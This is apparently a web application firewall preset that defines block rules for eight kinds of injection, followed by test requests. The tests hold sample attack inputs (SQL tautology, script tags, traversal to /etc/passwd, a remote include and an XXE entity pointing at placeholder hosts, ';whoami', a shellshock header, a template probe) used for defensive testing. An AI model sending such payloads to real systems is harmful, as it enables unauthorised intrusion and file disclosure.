# preset:injection blocks the common kinds of injection, in any field of a request.
#
# If it blocks a legitimate request, the event's `detections` names the field.
# `celwall tune` turns such events into exemptions, or you can write one. The
# field is still inspected on every other path:
#
#   exemptions:
#     - {path: /admin/posts/*, field: form.content, tags: [xss]}

x-rule-set:
  id: 101
  name: Injection
  resource_slug: injection
  group: Injection
  description: Blocks the eight most common kinds of injection, and fields that cannot be inspected.

rules:
  - name: Block SQL injection
    policy: sql-injection
    source: tags.exists('sql')
    action: block
  - name: Block cross-site scripting
    policy: xss
    source: tags.exists('xss')
    action: block
  - name: Block file inclusion
    policy: local-file-inclusion
    source: tags.exists('lfi')
    action: block
  - name: Block file inclusion
    policy: remote-file-inclusion
    source: tags.exists('rfi')
    action: block
  - name: Block command injection
    policy: shell-injection
    source: tags.exists('shi')
    action: block
  - name: Block command injection
    policy: shellshock
    source: tags.exists('shs')
    action: block
  - name: Block command injection
    policy: template-injection
    source: tags.exists('ssti')
    action: block
  - name: Block XML entities
    policy: xxe
    source: tags.exists('xxe')
    action: block
  - name: Block uninspected fields
    policy: uninspected
    description: Blocks a body that cannot be decoded, or that is crafted to be slow to inspect.
    source: tags.exists('uninspected')
    action: block

tests:
  - name: Ordinary text passes
    request: {method: POST, url: "/search?q=O'Brien+%26+Sons", body: "note=Select+a+size%2C+or+ask+us"}
    expect: pass
  - name: A tautology in the query is blocked
    request: {url: "/items?id=1'+or+'1'='1"}
    expect: {action: block, rule: Block SQL injection}
  - name: Script in JSON is blocked
    request: {method: POST, url: /api, headers: {Content-Type: application/json}, body: '{"name": "<script>alert(1)</script>"}'}
    expect: {action: block, rule: Block cross-site scripting}
  - name: Path traversal is blocked
    request: {url: "/view?page=../../etc/passwd"}
    expect: {action: block, rule: Block file inclusion}
  - name: A remote script is blocked
    request: {url: "/view?page=http://192.0.2.9/a.txt?"}
    expect: {action: block, rule: Block file inclusion}
  - name: An appended command is blocked
    steps:
      - {request: {url: "/ping?host=192.0.2.1;whoami"}, expect: {action: block, rule: Block command injection}}
      - {request: {url: /, headers: {X-Id: "() { :; }"}}, expect: {action: block, rule: Block command injection}}
      - {request: {url: /, body: "name={{7*7}}"}, expect: {action: block, rule: Block command injection}}
  - name: An external entity is blocked
    request:
      method: POST
      url: /import
      headers: {Content-Type: text/xml}
      body: <!DOCTYPE a [<!ENTITY b SYSTEM "http://192.0.2.1/">]><a>&b;</a>
    expect: {action: block, rule: Block XML entities}
  - name: A form that cannot be decoded is blocked
    request: {method: POST, url: /, headers: {Content-Type: application/x-www-form-urlencoded, Content-Encoding: compress}, body: a=b}
    expect: {action: block, rule: Block uninspected fields}
